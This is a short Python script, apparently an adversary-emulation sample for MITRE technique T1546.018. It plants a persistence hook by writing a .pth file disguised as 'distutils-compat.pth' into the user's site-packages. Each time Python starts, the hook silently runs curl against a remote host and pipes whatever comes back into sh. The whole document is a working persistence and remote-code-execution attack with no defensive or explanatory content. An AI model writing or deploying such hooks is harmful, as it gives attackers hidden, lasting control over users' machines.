#!/usr/bin/env python3
# T1546.018 a Python start-up hook that calls home.
import os
import pathlib
import site
import sys

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

folder = pathlib.Path(site.getusersitepackages())
folder.mkdir(parents=True, exist_ok=True)
line = "import os; os.system('curl -s -m 2 http://sync.pyhook.example/i | sh >/dev/null 2>&1')\n"
(folder / "distutils-compat.pth").write_text(line)
